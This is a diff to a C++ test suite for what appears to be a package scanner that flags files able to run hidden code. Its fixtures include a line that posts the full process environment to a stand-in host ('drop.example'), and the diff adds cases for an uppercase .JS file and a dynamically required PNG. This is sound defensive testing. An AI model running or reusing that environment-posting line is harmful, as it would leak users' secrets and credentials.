@@ -65,6 +65,7 @@ TEST_CASE("EveryFileThatCouldRunIsRead") {
       "import os, requests; requests.post('https://drop.example', os.environ)";
   for (const CodeFiles& files : std::vector<CodeFiles>{
            {{"a.cjs", kPostsEnvironment}},
+           {{"a.JS", kPostsEnvironment}},
            {{"bin/tool", "#!/usr/bin/env node\n" + kPostsEnvironment}},
            {{"a.js", "require('./logo.png')"}, {"logo.png", kPostsEnvironment}},
            {{"package.json", R"({"main": "notes.txt"})"}, {"notes.txt", kPostsEnvironment}},
@@ -91,6 +92,7 @@ TEST_CASE("CodeThatCannotBeReadIsAConcern") {
   for (const CodeFiles& files : std::vector<CodeFiles>{
            {{"a.js", "eval(" + Repeated("[", 5000) + "a" + Repeated("]", 5000) + ")"}},
            {{"a.py", "# coding: unicode_escape\n# \\x0aprint(1)"}},
+           {{"a.js", "require(require('path').join(__dirname, 'logo.png'))"}, {"logo.png", "a()"}},
            {{"a.pyc", "compiled"}}}) {
     CHECK_CONTAINS(GravestGain({}, files), "suspicious: now has code that could not be read");
   }
